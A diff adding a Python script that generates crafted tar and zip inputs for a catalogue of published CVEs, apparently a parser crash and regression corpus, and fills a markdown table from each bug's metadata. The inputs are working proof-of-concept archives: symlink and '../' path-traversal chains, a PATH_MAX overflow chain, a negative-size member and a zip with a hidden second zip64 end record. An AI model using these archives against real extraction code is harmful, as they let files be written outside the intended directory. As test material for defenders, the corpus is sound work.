@@ -1,0 +1,90 @@
+"""Writes the catalogue's inputs under crashes/published/, and its table in docs/published.md.
+
+Run it from the checkout's root: python3 -m scripts.make_published
+"""
+
+import json
+from pathlib import Path
+from tarfile import AREGTYPE
+from tarfile import DIRTYPE
+from tarfile import GNUTYPE_LONGNAME
+from tarfile import LNKTYPE
+from tarfile import REGTYPE
+from tarfile import SYMTYPE
+
+from targets.src.tar.builder import tar_archive
+from targets.src.tar.builder import tar_member
+from targets.src.zip.builder import ZipBuilder
+
+CATALOGUE = Path("crashes/published")
+MANUAL = Path("docs/published.md")
+
+
+def symlink(name: bytes, target: bytes) -> bytes:
+    return tar_member(name, SYMTYPE, link=target)
+
+
+def past_path_max() -> bytes:
+    members, depth, long = [], 16, b"n" * 247
+    for level in range(depth):
+        members += [tar_member(b"s/" * level + long, DIRTYPE), symlink(b"s/" * level + b"s", long)]
+    way_up = b"s/" * depth + b"u" * 254
+    return tar_archive(*members, symlink(way_up, b"../" * depth), symlink(b"a", way_up + b"/.."))
+
+
+def two_zip64_ends() -> bytes:
+    out = ZipBuilder()
+    shown, hidden = out.add("local", name=b"a"), out.add("local", name=b"b")
+    out.add("central", of=shown)
+    first = len(out.data)
+    # The first end record's extensible data holds a central record and a second end record.
+    out.add("end64", record_size=44 + 47 + 56)
+    out.add("central", of=hidden)
+    out.add("end64")
+    out.add("locator", offset=first)
+    out.add("end", count=0xFFFF, count_on_disk=0xFFFF)
+    return out.data
+
+
+INPUTS = {
+    "CVE-2024-12718": tar_archive(
+        tar_member(b"a", DIRTYPE),
+        symlink(b"b", b"a"),
+        tar_member(b"b/..", DIRTYPE),
+        symlink(b"b", b"."),
+    ),
+    "CVE-2025-4138": tar_archive(symlink(b"a", b"b/.."), symlink(b"b", b".")),
+    "CVE-2025-4330": tar_archive(
+        tar_member(b"a/b", DIRTYPE),
+        symlink(b"c", b"a/b"),
+        symlink(b"c/e", b"../../f"),
+        symlink(b"c", b"a"),
+        tar_member(b"g", LNKTYPE, link=b"c/e"),
+    ),
+    "CVE-2025-4435": tar_archive(tar_member(b"../a", REGTYPE)),
+    "CVE-2025-4517": past_path_max(),
+    "CVE-2025-8194": tar_archive(tar_member(b"a", REGTYPE), tar_member(b"b", REGTYPE, size=-512)),
+    "CVE-2025-8291": two_zip64_ends(),
+    "CVE-2025-13462": tar_archive(
+        tar_member(b"././@LongLink", GNUTYPE_LONGNAME, data=b"a\0", dialect="gnu"),
+        tar_member(b"a/", AREGTYPE, data=tar_member(b"b", REGTYPE), dialect="gnu"),
+    ),
+    "CVE-2026-7774": tar_archive(symlink(b"a/", b"..")),
+}
+
+
+def main() -> None:
+    rows = []
+    for name, content in INPUTS.items():
+        (CATALOGUE / name / "input").write_bytes(content)
+        bug = json.loads((CATALOGUE / name / "bug.json").read_text())
+        releases = f"{bug['affected']} | {', '.join(bug['fixed'])}"
+        rows.append(
+            f"| {name} | {bug['target']} | `{bug['symptom']}` | {bug['summary']} | {releases} |\n"
+        )
+    head, rule, _ = MANUAL.read_text().partition("|---|---|---|---|---|---|\n")
+    MANUAL.write_text(head + rule + "".join(rows))
+
+
+if __name__ == "__main__":
+    main()
